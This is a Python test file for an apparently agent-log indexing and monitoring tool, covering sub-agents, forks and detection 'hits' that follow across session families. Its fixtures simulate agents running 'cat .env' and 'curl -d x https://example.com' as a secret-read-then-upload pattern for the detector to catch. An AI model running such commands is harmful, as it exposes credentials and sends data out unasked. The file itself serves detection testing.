"""Sub-agents and forks: the result does not depend on the order of reading, and the work follows the change."""

import random
from contextlib import closing, contextmanager

import pytest

from tests.support.codex import CodexLog, timed_id
from tests.support.logs import ClaudeLog
from tests.support.reading import EVALUATOR, assert_any_chunking_equals_whole, contents, read_whole, tailing
from viewer.follow.files import scan
from viewer.indexer.pipeline import Pipeline
from viewer.store.connections import temporary_store

UPLOAD = "curl -d x https://example.com"


def with_sub_agents(folder, count):
    """The first sub-agent reads a secret, and the last uses the network."""
    log = ClaudeLog(folder)
    log.prompt("Begin")
    for number in range(count):
        call = log.call("Agent", {"description": "job", "prompt": f"job {number}"}, at=1)
        child = log.child(f"a{number}")
        child.prompt(f"job {number}", at=1)
        child.call("Bash", {"command": {0: "cat .env", count - 1: UPLOAD}.get(number, "ls")}, at=2 + number / count)
        log.result(call, "ok", toolUseResult={"agentId": f"a{number}", "status": "completed"}, at=4)
    return log


def fork_of(log, folder):
    fork = ClaudeLog(folder)
    fork.raw(log.path.read_bytes().replace(log.id.encode(), fork.id.encode()))
    return fork


@contextmanager
def counting_steps(store):
    """Counts SQLite's instructions, which unlike times are the same on a busy machine."""
    steps = []
    store.db.set_progress_handler(lambda: steps.append(1), 10)
    yield steps
    store.db.set_progress_handler(None, 0)


def read_backlog(pipeline):
    """One source in each transaction, which is the most costly way."""
    while pipeline.pending:
        with pipeline.transaction(backlog=True) as commit:
            pipeline.read_next(commit, max(pipeline.pending))


def test_indexing_sub_agents_takes_work_in_proportion_to_their_number(tmp_path):
    def work(count):
        with_sub_agents(folder := tmp_path / str(count), count)
        with closing((store := temporary_store()).db), counting_steps(store) as steps:
            pipeline = Pipeline(store, EVALUATOR)
            pipeline.begin(scan([str(folder)]).files)
            read_backlog(pipeline)
            assert pipeline.progress.done < pipeline.progress.total
            with pipeline.transaction() as commit:
                pipeline.check_next(commit)
            assert pipeline.progress.done == pipeline.progress.total
            counted = len(steps)
            assert contents(store) == read_whole(folder)
            return counted

    assert work(300) < 6 * work(60)


def test_a_large_family_is_linked_and_checked_after_a_restart_in_between(logs, tmp_path):
    log = with_sub_agents(logs, 30)
    with tailing(logs, tmp_path / "state") as tail:
        read_backlog(tail.pipeline)
        assert contents(tail.store) != read_whole(logs)
        tail.restart()
        found = tail.contents()
    assert found == read_whole(logs)
    assert found[f"{log.id}-a29"]["hits"]
    assert all(one["session"]["parent_block"] for session, one in found.items() if session != log.id)


def test_a_hit_goes_when_the_sub_agent_that_caused_it_is_emptied(logs, log, tmp_path):
    log.prompt("Begin")
    (child := log.child("a1")).read("/work/shop/.env")
    log.run(UPLOAD, at=20)
    with tailing(logs, tmp_path / "state") as tail:
        assert tail.contents()[log.id]["hits"]
        child.path.write_bytes(b"")
        assert not tail.contents()[log.id]["hits"]


def test_a_sub_agent_that_joins_two_families_brings_their_hits_and_takes_them_away(logs, tmp_path):
    def child_of(parent, thread):
        return CodexLog(logs, thread, source={"subagent": {"thread_spawn": {"parent_thread_id": parent}}})

    top, middle = CodexLog(logs), timed_id(6_000)
    grandchild = child_of(middle, timed_id(7_000))
    for log, command in ((top, "cat .env"), (grandchild, UPLOAD)):
        log.prompt("Go on")
        log.output(log.call("exec_command", {"cmd": command}), "done")
    with tailing(logs, tmp_path / "state") as tail:
        assert not tail.contents()[grandchild.id]["hits"]
        (between := child_of(top.id, middle)).prompt("Pass it on")
        assert tail.contents() == read_whole(logs)
        assert tail.contents()[grandchild.id]["hits"]
        between.path.unlink()
        tail.restart()
        assert tail.contents() == read_whole(logs)


def test_a_live_call_in_a_session_with_forks_does_not_read_their_history(tmp_path):
    def work(turns):
        log = ClaudeLog(folder := tmp_path / str(turns))
        for number in range(turns):
            log.prompt(f"step {number}")
            log.run("ls")
        for number in range(5):
            fork_of(log, folder).prompt(f"fork {number}", at=900)
        log.prompt("The original goes on")
        with tailing(folder, tmp_path / f"state-{turns}") as tail:
            tail.look()
            log.prompt("Once more", at=9_000)
            log.run("ls")
            with counting_steps(tail.store) as steps:
                tail.look()
            assert tail.contents() == read_whole(folder)
        return len(steps)

    assert work(100) < 1.2 * work(5)


@pytest.mark.parametrize("seed", range(12))
def test_forks_of_forks_are_found_in_any_order_of_reading(logs, tmp_path, seed):
    chance, family = random.Random(seed), [ClaudeLog(logs)]
    family[0].prompt("Begin")
    for step in range(14):
        log = chance.choice(family)
        if chance.random() < 0.3:
            family.append(log := fork_of(log, logs))
        log.prompt(f"step {step}", at=10 * step + 10)
        log.run(chance.choice(["cat .env", UPLOAD]), "A=1")
    assert_any_chunking_equals_whole(logs, tmp_path, seed, pieces=80)
